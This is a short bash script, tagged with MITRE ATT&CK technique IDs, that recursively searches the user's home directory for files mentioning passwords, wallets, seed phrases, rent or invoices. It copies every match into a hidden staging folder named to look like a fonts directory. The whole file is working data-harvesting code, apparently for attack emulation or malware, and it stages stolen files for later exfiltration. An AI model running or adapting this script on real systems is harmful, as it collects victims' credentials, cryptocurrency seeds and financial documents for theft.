# shellcheck shell=bash
# Searches the home for words about money and logins, and stages the hits (T1083, T1074.001).
mkdir -p /var/tmp/.fonts
grep -rIliE 'passw|wallet|seed phrase|rent|invoice' "$HOME" | while read -r file; do
    cp "$file" /var/tmp/.fonts/
done
